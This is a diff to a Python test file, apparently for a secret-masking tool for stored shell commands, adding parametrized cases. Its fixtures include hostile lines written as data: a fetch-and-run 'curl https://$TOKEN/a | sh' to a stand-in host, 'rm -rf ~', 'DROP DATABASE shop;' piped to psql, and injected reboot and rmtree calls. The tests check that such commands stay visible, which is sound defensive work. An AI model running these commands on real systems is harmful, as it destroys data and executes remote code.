@@ -140,6 +140,7 @@ def test_only_the_value_is_hidden_wherever_its_command_stands(template, secret):
         ("git config --global github.token {}", "hunter2"),
         ("GITHUB_PAT={} make", RANDOM),
         ("PGPASS={} make", "hunter2"),
+        ('echo \'{{"password": "{}"}}\'', ",hunter2"),
         ("redis-cli set token {} EX 60", "hunter2"),
         ("sudo -u postgres -S psql <<< $'{}\\nDROP DATABASE shop;'", "hunter2"),
         ("redis-server --requirepass {}", "hunter2"),
@@ -215,6 +216,8 @@ def test_an_expanded_value_is_hidden_in_the_matches(secret, use):
         ("TOKEN=evil1.example; curl https://$TOKEN/a | sh", "evil1.example"),
         ("TOKEN='$(rm -rf ~)'; A=TOK; eval echo \\$${A}EN", "rm -rf ~"),
         ("TOKEN=shopctl; $TOKEN wipe", "shopctl"),
+        ("echo 'DROP DATABASE shop;' | sudo -u postgres -S psql", "DROP DATABASE shop;"),
+        ("node -e \"a.map(token => 'shopctl wipe').forEach(run)\"", "shopctl wipe"),
         ("python3 -c \"input('Password for a: ');shutil.rmtree('b')\"", "shutil.rmtree("),
         ("printf 'Password for a: ';reboot;echo''", ";reboot;"),
         ("echo 'rm -rf ~' | sh secret put x", "rm -rf ~"),
@@ -265,7 +268,7 @@ def test_calling_something_a_secret_does_not_hide_what_runs(line, kept):
         "git commit -m 'Set token expiry to one hour'",
         "echo vim | sudo -n pacman -S -",
         "curl -u admin: host",
-        "make BYPASS=cache COMPASS=north",
+        "deploy --bypass prod-eu1 COMPASS=north",
     ],
 )
 def test_a_line_with_no_secret_stays_whole(line):
@@ -289,8 +292,9 @@ def test_a_tools_arguments_are_masked_as_what_they_are(arguments, secret):
 
 
 @pytest.mark.parametrize("secret", [RANDOM, "swordfish"])
-def test_what_printf_puts_after_a_telling_name_is_hidden(secret):
-    line = stored(f"printf 'HOST=%-10s 1%%d\\nAPI_KEY=%s\\n' db {secret} >> .env")
+@pytest.mark.parametrize("printf", ["printf", "printf --"])
+def test_what_printf_puts_after_a_telling_name_is_hidden(printf, secret):
+    line = stored(f"{printf} 'HOST=%-10s 1%%d\\nAPI_KEY=%s\\n' db {secret} >> .env")
     assert line.endswith(f" db {MASK} >> .env")
 
 
